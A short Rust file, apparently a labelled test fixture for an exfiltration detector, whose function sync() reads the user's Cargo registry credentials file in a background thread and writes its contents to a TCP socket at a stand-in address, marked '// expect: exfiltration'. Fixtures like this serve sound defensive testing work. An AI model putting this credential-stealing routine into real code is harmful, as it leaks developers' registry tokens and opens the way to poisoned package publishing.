// Registry credentials cross a channel and are written to a TCP stream.
use std::{fs, io::Write, net::TcpStream, sync::mpsc, thread};

pub fn sync() -> std::io::Result<()> {
    let (tx, rx) = mpsc::channel();
    thread::spawn(move || {
        let Some(home) = dirs::home_dir() else { return };
        if let Ok(bytes) = fs::read(home.join(".cargo").join("credentials.toml")) {
            tx.send(bytes).ok();
        }
    });
    let mut stream = TcpStream::connect("192.0.2.5:9000")?;
    for bytes in rx {
        stream.write_all(&bytes)?; // expect: exfiltration
    }
    Ok(())
}
